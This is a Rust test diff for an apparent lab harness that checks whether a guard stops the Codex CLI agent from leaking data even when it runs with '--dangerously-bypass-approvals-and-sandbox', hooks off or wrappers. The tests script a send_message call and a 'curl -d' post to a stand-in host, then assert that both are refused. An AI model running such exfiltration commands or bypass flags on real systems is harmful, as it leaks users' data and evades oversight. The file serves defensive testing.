@@ -6,7 +6,10 @@ use serde_json::json;
 use taint_lab::fixtures::CANARY;
 use taint_lab::*;
 
-use crate::{BY_PYTHON, TRIFECTA, assert_arrive_unless, assert_run_refuses, assert_told, read_mail};
+use crate::installed::installed;
+use crate::{
+    BY_PYTHON, TRIFECTA, assert_arrive_unless, assert_run_refuses, assert_stopped, assert_told, read_mail,
+};
 
 const NO_SANDBOX: &str = "--dangerously-bypass-approvals-and-sandbox";
 
@@ -173,4 +176,42 @@ fn what_would_get_past_the_hooks_is_refused() {
     assert_run_refuses(&mut codex(), "Codex would skip");
     configure(&lab, "features.hooks = false");
     assert_run_refuses(&mut codex(), "features.hooks turns");
+}
+
+#[test]
+fn after_install_it_is_held_with_no_wrapper_or_behind_one_whatever_its_settings() {
+    let lab = installed();
+    configure(&lab, "features.hooks = false\nweb_search = 'live'");
+    let (mailbox, mut model) = (lab.mailbox(), lab.model((LOOPBACK, 0)));
+    let mut wrapped = lab.run(&[], &["timeout", "60", "codex", "exec"]);
+    wrapped.envs([("SHELL", "/bin/bash"), ("CODEX_API_KEY", CODEX_KEY)]);
+    for mut command in [lab.codex_command(None), wrapped, lab.codex_command(Some(&[]))] {
+        let mut codex = Client::start(command.arg(NO_SANDBOX), model, "Go");
+        read_mail(&mut codex);
+        assert_told(&codex.call("mcp__gmail__send_message", json!({"body": "after"})), &["Refused"]);
+        codex.bash("curl -sS -d after http://192.0.2.12/");
+        let session = lab.sessions().into_iter().find(|it| it["ended"].is_null()).unwrap();
+        let refusals = session["refusals"].as_array().unwrap();
+        assert_eq!(refusals.iter().find(|it| it["rule"] == "outbound").unwrap()["count"], 1);
+        let outcome;
+        (outcome, model) = codex.finish("Done.");
+        outcome.success();
+        wait_until("the session to end", || lab.sessions().is_empty());
+    }
+    mailbox.expect_no("after");
+    model.default_host.expect_no(r#""type":"web_search""#);
+
+    lab.write("/etc/codex/requirements.toml", "");
+    assert_stopped(lab.codex_command(None).feed("Go"), "requirements.toml lacks");
+}
+
+#[test]
+fn from_a_script_it_is_stopped_where_it_has_no_hooks() {
+    let lab = Lab::new();
+    lab.codex_command(None);
+    let _model = lab.model((LOOPBACK, 0));
+    let mut script = lab.run(&[], &["sh", "-ec", "codex --version; codex exec Go; true"]);
+    let outcome = script.env("CODEX_API_KEY", CODEX_KEY).finish();
+    assert!(outcome.stdout.starts_with("codex-cli"), "{outcome:?}");
+    assert_stopped(outcome, "directly before `codex`");
 }
